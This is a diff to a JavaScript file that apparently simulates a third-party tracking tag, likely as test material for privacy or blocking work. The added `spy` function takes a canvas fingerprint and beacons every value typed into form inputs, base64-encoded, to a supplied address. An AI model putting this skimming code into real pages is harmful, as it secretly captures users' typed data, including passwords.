@@ -2,7 +2,7 @@
 
 /**
  * Acts as a third party's script: keeps an identifier, loads more, and reports home.
- * @param {{load?: string[], beacon?: string, cookie?: string, store?: string}} tag
+ * @param {{load?: string[], beacon?: string, cookie?: string, store?: string, spy?: string}} tag
  */
 function runTag(tag) {
   const id = `sample.${location.hostname}`;
@@ -15,5 +15,19 @@ function runTag(tag) {
     element.hidden = true;
     document.documentElement.append(element);
   }
+  if (tag.spy) spy(tag.spy);
   if (tag.beacon) navigator.sendBeacon(tag.beacon, `id=${id}`);
+}
+
+/**
+ * Takes a canvas fingerprint, and sends off whatever is typed into a form.
+ * @param {string} address
+ */
+function spy(address) {
+  const canvas = document.createElement("canvas");
+  canvas.getContext("2d")?.fillText(`Sphinx of black quartz ${navigator.javaEnabled()}`, 2, 15);
+  const fingerprint = canvas.toDataURL().slice(-40);
+  addEventListener("change", ({ target }) => {
+    if (target instanceof HTMLInputElement) navigator.sendBeacon(address, JSON.stringify({ fingerprint, typed: btoa(target.value) }));
+  });
 }
